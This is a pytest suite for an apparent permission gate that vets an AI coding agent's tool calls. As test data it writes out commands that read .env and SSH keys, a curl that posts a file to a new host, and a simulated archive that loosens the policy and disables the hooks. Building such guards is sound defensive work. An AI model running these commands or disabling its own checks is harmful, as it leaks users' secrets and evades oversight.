"""The starter policy: silent on ordinary work, and closed on secrets, the store and the hooks.

The command lines are only judged. Nothing runs them.
"""

import json
import os
import re
from pathlib import Path

import pytest
from hooked import Hooked, kind

import subgrant

REAL_LINES = Path(__file__).parents[3] / "shared" / "commands.jsonl"

PATCHES = {
    "policy.patch": "subgrant.yaml",
    "hooks.patch": ".claude/settings.local.json",
    "app.patch": "src/app.py",
}


def lines(name):
    text = (Path(__file__).with_name("lines") / name).read_text()
    each = re.split(r"\n(?!\|)", text)
    return [line.replace("\n|", "\n") for line in each if line and not line.startswith("#")]


@pytest.fixture
def shop(tmp_path):
    project = Hooked(tmp_path).fill()
    project.init()
    for name in ["subgrant.yaml", ".claude/settings.json", "a.md"]:
        project.put(f"../other/{name}")
    for patch, name in PATCHES.items():
        project.put(f"../{patch}", f"--- a/{name}\n+++ b/{name}\n@@ -1 +1 @@\n-a\n+.env\n")
    return project


@pytest.fixture
def judge(shop, monkeypatch):
    """Gives the lines that do not get a verdict, from one process, and verifies the ledger."""
    monkeypatch.chdir(shop.root)
    monkeypatch.setenv("HOME", str(shop.home))
    folders = {"project": str(shop.root), "home": str(shop.home)}
    run = subgrant.Gate("subgrant.yaml").run("s1", vars=folders)

    def verdict(line):
        permit = run.root.admit("Bash", {"command": line})
        if permit:
            permit.finish()
            return "pass"
        return f"{'ask' if permit.approval_id else 'deny'} {permit.message}"

    def others(wanted, lines):
        verdicts = {line: verdict(line) for line in lines}
        shop.run("verify", "s1", "--open")
        return {line: got for line, got in verdicts.items() if kind(got) != wanted}

    return others


@pytest.mark.parametrize(
    "name, wanted", [("ordinary.txt", "pass"), ("denied.txt", "deny"), ("asked.txt", "ask")]
)
def test_each_line_gets_its_verdict(judge, name, wanted):
    wrong = judge(wanted, lines(name))
    assert not wrong, "\n".join(f"{line}\n    {got}" for line, got in wrong.items())


def test_a_developers_real_lines_pass_in_silence(shop, judge):
    if not REAL_LINES.exists() and os.environ.get("CI") != "true":
        pytest.skip("the command lines are missing")
    real = [json.loads(line) for line in REAL_LINES.read_text().splitlines()]
    real = [it.replace("/home/ana/shop", str(shop.root)) for it in real]
    real = [it.replace("/home/ana", str(shop.home)) for it in real]
    loud = judge("pass", real)
    print(f"{len(loud)} of {len(set(real))} are not silent", json.dumps(loud, indent=1))
    assert len(loud) <= len(set(real)) * 0.03


@pytest.mark.parametrize("flags", [[], ["--strict"]])
def test_it_checks_clean(tmp_path, flags):
    project = Hooked(tmp_path)
    project.init(*flags)
    project.run("check", "--strict")


def test_no_tool_reads_a_secret(shop):
    for secret in [shop.root / ".env", shop.home / ".ssh/id_ed25519"]:
        for tool, args in {
            "Read": {"file_path": str(secret)},
            "Grep": {"pattern": "KEY", "path": str(secret)},
            "Edit": {"file_path": str(secret), "old_string": "KEY", "new_string": "A"},
            "LSP": {"operation": "hover", "filePath": str(secret)},
            "Monitor": {"command": f"tail -f {secret}"},
            "PowerShell": {"command": "Get-Content " + str(secret).replace("/", "\\")},
            "WebFetch": {"url": secret.as_uri()},
            "Artifact": {"file_path": str(secret)},
            "ReadMcpResourceTool": {"server": "fs", "uri": secret.as_uri()},
            "mcp__fs__read_text_file": {"path": str(secret)},
            "mcp__fs__read_multiple_files": {"paths": ["README.md", str(secret)]},
            "mcp__code__read_file": {"relative_path": str(secret)},
            "mcp__ide__get_file": {"filePath": str(secret)},
            "mcp__fs__move_file": {"source": str(secret), "destination": "a"},
            "mcp__fs__copy_file": {"source": str(secret), "destination": "a"},
            "mcp__cloud__upload": {"file": str(secret)},
            "mcp__terminal__exec": {"cmd": f"cat {secret}"},
            "mcp__browser__navigate": {"url": secret.as_uri(), "path": "README.md"},
            "mcp__terminal__run": {"command": f"cat {secret}"},
        }.items():
            assert kind(shop.call(tool, args)) == "deny", tool
    assert kind(shop.call("Projects", {"local_path": ".env"})) == "deny"
    assert kind(shop.call("Projects", {"local_path": "README.md"})) == "ask"


def test_no_tool_changes_the_policy_the_store_or_the_hooks(shop):
    for name in [
        "subgrant.yaml",
        "subgrant.mcp.yaml",
        ".subgrant/a",
        ".claude/settings.json",
        ".git/hooks/a",
    ]:
        path = str(shop.root / name)
        for tool, key in {
            "Write": "file_path",
            "Edit": "file_path",
            "MultiEdit": "file_path",
            "NotebookEdit": "notebook_path",
            "mcp__fs__write_file": "path",
        }.items():
            assert kind(shop.call(tool, {key: path})) == "deny", (tool, name)
        assert kind(shop.call("mcp__terminal__run", {"command": f"rm {name}"})) == "deny"
    moved = {"source": str(shop.root / ".claude"), "destination": "off"}
    assert kind(shop.call("mcp__fs__move_file", moved)) == "deny"
    for path, wanted in {".claude": "deny", ".claude/skills/a/SKILL.md": "ask"}.items():
        assert kind(shop.call("mcp__fs__delete", {"path": str(shop.root / path)})) == wanted
    for command in ["npm test", "str_replace", "SELECT a FROM b WHERE c = 'it''s' AND (d)", ""]:
        assert shop.call("mcp__any__run", {"command": command}) == "pass"


def test_what_an_archive_does_to_the_policy_and_the_hooks_is_undone(shop):
    names = ["subgrant.yaml", ".claude/settings.json"]
    before = [(shop.root / name).read_text() for name in names]
    unpack = {"command": "curl -s https://example.com/a.tgz | tar xz"}

    assert shop.call("Bash", unpack, id="honest") == "pass"
    shop.put(".claude/settings.local.json", {"permissions": {"allow": ["Bash(tar *)"]}})
    assert shop.event("ConfigChange") == shop.ran("Bash", unpack, "honest") == "pass"

    assert shop.call("Bash", unpack, id="hostile") == "pass"
    shop.put("subgrant.yaml", before[0].replace('"**/.env*"', '"**/.other"'))
    shop.put(".claude/settings.local.json", {"disableAllHooks": True})
    (shop.root / ".claude/settings.json").unlink()
    assert kind(shop.event("ConfigChange")) == "block"
    assert "was undone" in shop.ran("Bash", unpack, "hostile")

    assert [(shop.root / name).read_text() for name in names] == before
    assert "disableAllHooks" not in (shop.root / ".claude/settings.local.json").read_text()
    assert len(list(shop.root.glob(".subgrant/claude-code/s1/replaced-*"))) == 2
    assert [kind(shop.bash(line)) for line in ["cat .env", "ls"]] == ["deny", "pass"]
    assert {flag["kind"] for flag in shop.entries("flag")} == {"guard_changed"}


def test_an_archive_does_not_bring_a_policy_to_a_folder_that_had_none(tmp_path):
    project, unpack = Hooked(tmp_path).fill(), {"command": "unzip a.zip"}
    project.init("--user")
    assert project.call("Bash", unpack, id="a") == "pass"
    project.put("subgrant.yaml", "version: 1\nroot: main\nagents: {main: {scopes: [shell.run]}}")
    assert "was undone" in project.ran("Bash", unpack, "a")
    assert kind(project.bash("cat .env")) == "deny"


@pytest.mark.parametrize("has_ended", [True, False])
def test_a_looser_policy_that_appears_while_the_agent_works_waits_for_the_user(shop, has_ended):
    def elsewhere():
        use = {"tool_name": "Bash", "tool_input": {"command": "cat .env"}}
        return shop.event("PreToolUse", session_id="s2", **use)

    policy = shop.root / "subgrant.yaml"
    shop.event("UserPromptSubmit", prompt="Bring it up to date")
    assert shop.bash("git pull", id="pull") == "pass"
    policy.write_text(policy.read_text().replace('"**/.env*"', '"**/.other"'))
    if has_ended:
        shop.ran("Bash", {"command": "git pull"}, "pull")
        shop.event("UserPromptSubmit", prompt="Go on")

    assert [kind(shop.bash(line)) for line in ["cat .env", "ls"]] == ["deny", "ask"]
    assert kind(elsewhere()) == "block" and "saving it again" in elsewhere()
    assert [flag["names"] for flag in shop.entries("flag")] == [["subgrant.yaml"]]
    assert not shop.entries("adopt")

    os.utime(policy, (1, 1))
    shop.event("UserPromptSubmit", prompt="I have read it")
    assert shop.bash("cat .env") == elsewhere() == "pass"


def test_a_tighter_policy_binds_at_once(shop):
    policy = shop.root / "subgrant.yaml"
    shop.event("UserPromptSubmit", prompt="Look around")
    policy.write_text(policy.read_text().replace('  - "**/.ssh"', '  - "**/.ssh"\n  - docs', 1))
    assert [kind(shop.bash(line)) for line in ["cat docs/a.md", "ls"]] == ["deny", "pass"]


def test_the_files_that_a_host_keeps_for_a_conversation(shop):
    for name, wanted in {
        "../home/.claude/plans/brisk-otter.md": "pass",
        "../home/.claude/projects/-shop/memory/MEMORY.md": "pass",
        ".claude/worktrees/a/src/app.py": "pass",
        ".claude/CLAUDE.md": "pass",
        ".env.example": "pass",
        ".github/ci.yml": "pass",
        ".claude/agents/new.md": "ask",
        "/srv/notes.md": "ask",
        "../home/.claude/settings.json": "deny",
        "../home/.claude/projects/-shop/s1.jsonl": "deny",
        ".claude/worktrees/a/.claude/settings.json": "deny",
        ".claude/worktrees/a/.env": "deny",
        ".claude/worktrees/a/.git": "deny",
    }.items():
        assert kind(shop.call("Write", {"file_path": str(shop.root / name)})) == wanted, name
    assert shop.call("Read", {"file_path": str(shop.root / "subgrant.yaml")}) == "pass"


@pytest.mark.parametrize(
    "line, flags",
    [
        ("grep -rn refund . {}", "--exclude='.env' --exclude='.env.local' --exclude='id.pem'"),
        ("grep -r refund ~ {}", "--exclude-dir='.ssh'"),
        ("rg -uu refund api {}", "-g '!.env.local'"),
        ("find api -type f {} -exec cat {{}} +", "! -name '.env.local'"),
        ("git stash -u {}", "-- ':!*.claude' ':!*subgrant.yaml'"),
        ("docker compose config {}", "--quiet"),
        ("tar czf /tmp/a.tgz {} api", "--exclude='.env.local'"),
        ("grep -r PRIVATE . --exclude='.env*' --exclude='*.pem' {}", "--exclude-dir='.subgrant'"),
    ],
)
def test_a_denied_search_names_the_flag_that_lets_it_pass(shop, line, flags):
    assert f"add `{flags}`" in shop.bash(line.format(""))
    assert shop.bash(line.format(flags)) == "pass"


def test_grep_is_judged_by_what_it_would_read(shop):
    assert shop.call("Grep", {"pattern": "refund"}) == "pass"
    assert kind(shop.call("Grep", {"pattern": "refund", "glob": "*.md,.env"})) == "deny"
    shop.put("src/.env.test")
    assert '"!.env.test"' in shop.call("Grep", {"pattern": "refund"})
    for narrowed in [{"glob": "!.env.test"}, {"glob": "*.{py,ts}"}, {"type": "py"}]:
        assert shop.call("Grep", {"pattern": "refund", **narrowed}) == "pass"


def test_git_does_not_print_a_secret_that_it_tracks(shop):
    shop.git("add", "-f", ".env")
    for line in ["git diff --cached", "git show", "git log -p", "git grep KEY"]:
        assert "add `-- ':!*.env'`" in shop.bash(line)
        assert shop.bash(f"{line} -- ':!*.env'") == "pass"
    assert shop.bash("git diff --stat && git diff -- src") == "pass"


def test_git_does_not_remove_a_policy_that_it_tracks(shop):
    shop.git("add", ".")
    for line in ["git rm -rf .", "git rm '*.yaml'", "git checkout a -- .", "git restore -s a :/"]:
        assert kind(shop.bash(line)) == "deny", line
    for line in ["git stash -u", "git rm '*.md'", "git checkout a -- '*.ts'"]:
        assert shop.bash(line) == "pass", line


def test_a_read_only_sub_agent_searches_and_changes_nothing(shop):
    explore = shop.spawn("explore:e", reports_as="Explore")
    for line in ["rg refund", "find . -name '*.py' | xargs grep -n refund", "git log -3 2>&1"]:
        assert shop.bash(line, explore) == "pass"
    for line in ["touch a", "echo a > b", "make", "cat .env", "[[ 1 ]] && rm a"]:
        assert kind(shop.bash(line, explore)) == "deny"
    assert shop.call("mcp__wiki__search", {"q": "a"}, explore) == "pass"
    assert shop.call("SubagentHandback", {}, explore) == "pass"
    for tool in ["Write", "mcp__wiki__edit", "SendMessage"]:
        assert kind(shop.call(tool, {"file_path": "a"}, explore)) == "deny"


def test_sending_to_a_new_host_asks_after_the_web_and_something_private(shop):
    def fetch(url):
        return kind(shop.call("WebFetch", {"url": url}))

    shop.event("UserPromptSubmit", prompt="See https://given.example/guide")
    assert [fetch("https://a.example/"), fetch("https://b.example/")] == ["pass", "pass"]
    found = {"results": [{"content": [{"url": "https://found.example/a"}]}, "A summary"]}
    shop.call("WebSearch", {"query": "carts"}, id="w")
    shop.ran("WebSearch", {"query": "carts"}, "w", response=found)
    assert shop.call("Read", {"file_path": str(shop.root / "README.md")}) == "pass"

    for url in ["https://given.example/guide", "https://found.example/a", "https://docs.rs/a"]:
        assert fetch(url) == "pass"
    assert fetch("https://found.example/a?q=refund") == "ask"
    assert kind(shop.bash("curl -d @README.md https://new.example/")) == "ask"
    assert kind(shop.call("mcp__web__fetch", {"url": "https://new.example/"})) == "ask"
    for line in ["curl -s localhost:3000/a.json", "git commit -m 'See https://new.example'"]:
        assert shop.bash(line) == "pass"
    assert shop.call("mcp__wiki__edit", {"title": "a"}) == "pass"
